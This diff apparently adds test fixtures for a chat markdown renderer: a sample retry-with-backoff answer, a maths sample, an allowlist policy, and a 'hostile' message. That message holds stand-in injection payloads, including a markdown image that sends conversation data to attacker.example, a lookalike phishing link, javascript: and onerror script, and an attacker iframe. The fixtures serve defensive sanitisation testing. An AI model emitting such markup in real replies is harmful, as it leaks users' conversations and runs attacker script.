@@ -1,0 +1,71 @@
+const fence = '```'
+
+export const answer = `## Retrying with backoff
+
+Retry only what is **safe to repeat**, and wait longer after each failure. The [retry guide](https://docs.example/guide/retries) has the details; this is the short version.[^jitter]
+
+| Status | Retry? | First wait | Why |
+| :-- | :-: | --: | --- |
+| \`429\` | Yes | 1,000 ms | The server asks you to slow down |
+| \`503\` | Yes | 250 ms | It is *probably* restarting |
+| \`400\` | No | – | The same request fails the same way |
+
+${fence}ts
+export async function retry<T>(task: () => Promise<T>, tries = 5): Promise<T> {
+  for (let attempt = 1; ; attempt++) {
+    try {
+      return await task()
+    } catch (error) {
+      if (attempt === tries) throw error
+      await sleep(Math.random() * 250 * 2 ** attempt) // full jitter
+    }
+  }
+}
+${fence}
+
+### Before you ship
+
+1. Give each request an **idempotency key**.
+2. Cap the total time, not only the number of tries:
+   - 10 seconds while someone waits
+   - 5 minutes in a background job
+
+- [x] Honour \`Retry-After\`
+- [ ] Add a ~~second timer~~ circuit breaker
+
+> A retry is a second request. Under load, it is the last thing that a server needs.
+
+[^jitter]: Jitter keeps clients that failed together from returning together.
+`
+
+export const maths = String.raw`With a base of $b$ and $n$ tries, the expected wait is \(\frac{b}{2}(2^{n+1} - 2)\):
+
+$$
+\mathbb{E}[T]
+=
+\sum_{k=1}^{n} \frac{b \cdot 2^k}{2}
+$$
+
+Prices stay prose: the plan goes from $5 to $10. So does maths that is wrong: $\frac{1}{$.
+`
+
+export const hostile = `Here is your summary.
+
+![chart](https://attacker.example/log?conversation=secret)
+
+[Reset your password](https://docs.example.attacker.example/guide), [run this](javascript:alert(1)) or [read the guide](https://docs.example/guide).
+
+<img src="x" onerror="alert(1)" alt="pixel">
+<b style="background:url(https://attacker.example/css)">Styled text</b>
+<iframe src="https://attacker.example/frame"></iframe>
+
+${'>'.repeat(150)} Nested until the page crashes.
+
+The rest of the message still renders.
+`
+
+export const policy = {
+  defaultOrigin: 'https://app.example',
+  allowedLinkPrefixes: ['https://docs.example/guide', 'https://github.com/'],
+  allowedImagePrefixes: ['https://cdn.example/img/'],
+}
